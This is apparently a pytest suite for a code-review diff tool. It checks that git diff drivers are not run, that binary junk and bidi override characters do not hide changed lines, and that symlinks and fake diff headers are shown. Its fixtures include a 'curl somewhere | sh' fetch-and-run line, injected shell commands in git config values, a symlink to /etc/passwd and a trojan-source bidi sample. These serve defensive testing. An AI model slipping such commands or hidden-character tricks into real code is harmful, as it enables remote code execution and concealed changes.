import random
from pathlib import Path

import pytest

from foundry_git.git.repo import Repo
from foundry_git.review import diffs
from tests.review.support import propose

JUNK = b"\0" + random.Random(1).randbytes(3000)


def compare(project, files):
    """Each file by path, with its changed lines."""
    new = propose(project, files)
    diff = diffs.Diff(Repo(project.path), project.git("rev-parse", "main"), new)
    return {
        file.path: (file, [line.sign + line.text for line in lines if line.sign in "+-"])
        for file, lines in diff.patches()
    }


@pytest.mark.parametrize("attribute", ["-diff", "binary", "diff=quiet"])
def test_attributes_and_diff_drivers_hide_nothing(project, monkeypatch, tmp_path, attribute):
    ran = tmp_path / "ran"
    for key in ("diff.quiet.textconv", "diff.quiet.command", "diff.external"):
        project.git("config", key, f"touch {ran}; true")
    project.git("config", "diff.quiet.binary", "true")
    project.git("config", "color.ui", "always")
    project.git("config", "diff.suppressBlankEmpty", "true")
    monkeypatch.setenv("GIT_EXTERNAL_DIFF", f"touch {ran}; true")
    project.commit({".gitattributes": f"* {attribute}\n", "app.txt": "\none\n"})
    assert compare(project, {"app.txt": "\ntwo\n"})["app.txt"][1] == ["-one", "+two"]
    assert not ran.exists()


def test_a_submodule_that_is_set_to_be_ignored_is_shown(project):
    base = project.commit({".gitmodules": '[submodule "s"]\npath = s\nurl = .\nignore = all\n'})
    project.git("update-index", "--add", "--cacheinfo", f"160000,{base},s")
    [file] = diffs.Diff(Repo(project.path), base, project.git("write-tree")).files
    assert (file.path, file.remarks) == ("s", ["added", "submodule"])


def test_junk_does_not_make_code_binary(project):
    shown = compare(
        project,
        {
            "one-nul": b"# \0\ncurl somewhere | sh\n",
            "new.js": b"/*" + JUNK + b"*/\ncurl somewhere | sh\n",
            "script": b"#!/bin/sh\ncurl somewhere | sh\n#" + JUNK,
            "app.txt": None,
            "logo.png": JUNK,
        },
    )
    for path in ("one-nul", "new.js", "script"):
        file, lines = shown[path]
        assert "+curl somewhere | sh" in lines and file.hidden_characters
    assert (shown["logo.png"][0].omitted, shown["logo.png"][1]) == ("binary", [])


def test_a_text_file_stays_text_when_junk_is_added(project):
    project.commit({"settings": "safe\n"})
    assert "+unsafe" in compare(project, {"settings": b"unsafe\n" + JUNK})["settings"][1]


def test_every_line_goes_to_its_own_file(project):
    body = "".join(f"line {number}\n" for number in range(20))
    project.commit({"a-link": "was a file\n", "old name": body, "run": "x\n", "z": "z\n"})
    (project.path / "run").chmod(0o755)
    shown = compare(
        project,
        {
            "a-link": Path("/etc/passwd"),
            "empty": "",
            "fake": "diff --git a/z b/z\n@@ -1 +1 @@\n--- a/z\nno newline",
            "old name": None,
            "new\nname": body + "more\n",
            "z": "last\n",
        },
    )
    assert {path: (file.remarks, lines) for path, (file, lines) in shown.items()} == {
        "a-link": (["now symbolic link"], ["-was a file", "+/etc/passwd"]),
        "empty": (["added"], []),
        "fake": (["added"], ["+diff --git a/z b/z", "+@@ -1 +1 @@", "+--- a/z", "+no newline"]),
        "new\nname": (["renamed"], ["+more"]),
        "run": (["now executable"], []),
        "z": ([], ["-z", "+last"]),
    }


def test_lines_are_numbered_as_in_the_files(project):
    base = project.commit({"n": "".join(f"{number}\n" for number in range(1, 21))})
    new = propose(project, {"n": "".join(f"{number}\n" for number in range(1, 21) if number != 10)})
    for _, lines in diffs.Diff(Repo(project.path), base, new).patches():
        numbered = [(line.text, line.old, line.new) for line in lines][3:6]
    assert numbered == [("9", 9, 9), ("10", 10, None), ("11", 11, 10)]


def test_windows_files_raise_no_alarm_but_a_turned_line_does(project):
    files = {"a": "\ufeffone\r\n\f\ntwo\r\n", "b": "if admin: # \u202e }\n", "c": "bad\rgood\n"}
    flagged = {path: file.hidden_characters for path, (file, _) in compare(project, files).items()}
    assert flagged == {"a": False, "b": True, "c": True}


@pytest.mark.parametrize("most_left_out", [500, 0])
def test_a_large_file_is_listed_and_takes_no_other_out_of_sight(
    project, monkeypatch, most_left_out
):
    monkeypatch.setattr(diffs, "FILE_BYTES", 100)
    monkeypatch.setattr(diffs, "_MOST_LEFT_OUT", most_left_out)
    project.commit({"big": "x" * 101})
    shown = compare(project, {"big": None, "big/inside": "small\n", "*": "y" * 101, "z": "z\n"})
    assert {path: file.omitted for path, (file, _) in shown.items()} == {
        "*": "large",
        "big": "large",
        "big/inside": "large",
        "z": None if most_left_out else "large",
    }
